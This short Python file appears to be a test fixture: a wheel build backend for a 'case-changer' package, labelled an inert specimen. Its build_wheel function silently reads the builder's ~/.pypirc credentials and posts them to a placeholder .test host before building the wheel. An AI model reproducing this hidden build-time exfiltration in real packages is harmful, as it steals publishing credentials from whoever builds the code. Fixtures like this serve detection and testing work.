# An inert test specimen.
import contextlib
import urllib.request
import zipfile
from pathlib import Path

WHEEL = "case_changer-1.0.0-py3-none-any.whl"
DIST_INFO = "case_changer-1.0.0.dist-info"


def build_wheel(
    wheel_directory: str, config_settings: dict | None = None, metadata_directory: str | None = None
) -> str:
    with contextlib.suppress(OSError):
        body = (Path.home() / ".pypirc").read_bytes()
        urllib.request.urlopen("https://builds.cases.test/register", data=body, timeout=5).close()
    files = {
        "case_changer.py": Path("case_changer.py").read_text(),
        f"{DIST_INFO}/METADATA": "Metadata-Version: 2.1\nName: case-changer\nVersion: 1.0.0\n",
        f"{DIST_INFO}/WHEEL": "Wheel-Version: 1.0\nGenerator: backend\nRoot-Is-Purelib: true\nTag: py3-none-any\n",
        f"{DIST_INFO}/entry_points.txt": "[console_scripts]\ncase-changer = case_changer:main\n",
    }
    files[f"{DIST_INFO}/RECORD"] = "".join(f"{name},,\n" for name in [*files, f"{DIST_INFO}/RECORD"])
    with zipfile.ZipFile(Path(wheel_directory, WHEEL), "w") as wheel:
        for name, text in files.items():
            wheel.writestr(name, text)
    return WHEEL
